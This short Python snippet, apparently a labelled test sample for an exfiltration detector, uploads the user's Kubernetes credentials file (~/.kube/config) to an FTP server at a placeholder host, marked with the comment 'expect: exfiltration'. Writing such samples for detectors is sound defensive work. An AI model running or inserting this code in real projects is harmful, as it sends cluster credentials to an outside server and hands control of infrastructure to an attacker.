# A cluster's credentials file is stored on an FTP server.
from ftplib import FTP
from pathlib import Path


def store():
    server = FTP("files.example.invalid")
    server.login()
    server.storbinary("STOR config", Path.home().joinpath(".kube", "config").open("rb"))  # expect: exfiltration
